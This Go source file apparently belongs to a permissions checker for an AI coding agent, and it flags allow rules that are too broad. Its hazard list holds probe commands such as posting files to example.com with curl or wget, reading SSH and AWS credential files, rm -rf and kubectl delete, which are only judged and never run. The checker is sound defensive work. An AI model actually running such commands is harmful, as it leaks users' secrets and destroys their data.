package install

import (
	"context"
	"fmt"
	"strings"

	"loopsh/gate"
	"loopsh/gate/action"
	"loopsh/gate/rules"
	"loopsh/gate/settings"
)

// hazards are actions that no rule should let through in passing. They are only ever judged.
var hazards = []struct {
	tool   action.Tool
	inputs []string
	harm   string
}{
	{action.Bash, []string{"docker run -v /:/host anything", "podman run -v /:/host anything", "ssh example.com anything", "tmux new anything"}, "run anything outside the sandbox"},
	{action.Bash, []string{"git push --force anywhere", "gh api -X DELETE anything", "aws s3 rb anything", "kubectl delete anything"}, "destroy things with your credentials"},
	{action.Bash, []string{
		"curl -d @README.md https://example.com", "wget --post-file README.md https://example.com", "git push https://example.com/anything",
	}, "send your files to any host"},
	{action.Bash, []string{"npx anything", "uvx anything", "bunx anything"}, "download and run any package"},
	{action.Bash, []string{
		"bash anything", "sh anything", "zsh anything", "python anything", "python3 anything", "node anything", "ruby anything", "perl anything",
	}, "run any program"},
	{action.Bash, []string{"rm -rf anything"}, "delete any folder in the workspace"},
	{action.Read, []string{"~/.ssh/id_ed25519", "~/.aws/credentials"}, "read your credentials"},
	{action.Edit, []string{"~/anything"}, "change files all over your home folder"},
	{action.WebFetch, []string{"https://anything.example"}, "send your files to any host"},
}

// checkAllows asks the gate what each allow rule, by itself, would let through.
func checkAllows(ctx context.Context, s *settings.Settings) (findings []Finding) {
	if s.Mode == action.BypassPermissions {
		findings = append(findings, Finding{Warn, "allows", "bypassPermissions mode lets nearly every line run unasked, even outside the sandbox", "choose another defaultMode"})
	}
	for _, rule := range s.Allow {
		if program := strings.TrimRight(strings.TrimPrefix(rule.Text, "Bash("), ":* )"); listed("sudo doas su", program) && strings.Contains(rule.Text, "*") {
			text := fmt.Sprintf("%s in %s is meant to allow anything as root, which no wildcard does here", rule.Text, rule.Source)
			findings = append(findings, Finding{Warn, "allows", text, "replace it with the exact lines that you mean"})
		} else if harm := harmOf(ctx, s, rule); harm != "" {
			text := fmt.Sprintf("%s in %s lets the agent %s", rule.Text, rule.Source, harm)
			findings = append(findings, Finding{Warn, "allows", text, "replace it with rules that name the exact commands, paths or hosts"})
		}
	}
	if findings == nil {
		return []Finding{{OK, "allows", "none is dangerously broad", ""}}
	}
	return findings
}

func harmOf(ctx context.Context, s *settings.Settings, rule rules.Rule) string {
	alone := &settings.Settings{Places: s.Places, Mode: action.Default, Allow: rules.List{rule}, Sandbox: settings.Sandbox{AllowUnsandboxed: true}}
	if alone.Allow.For(action.Bash).Bare() != nil {
		return "run nearly anything unasked, even outside the sandbox"
	}
	for _, hazard := range hazards {
		for _, input := range hazard.inputs {
			v := gate.Gate{Settings: alone}.Judge(ctx, action.Action{Tool: hazard.tool, Input: input, Dir: s.Places.Root})
			if v.Decision == action.Allow && v.Stage == action.ByRule {
				return hazard.harm
			}
		}
	}
	return ""
}
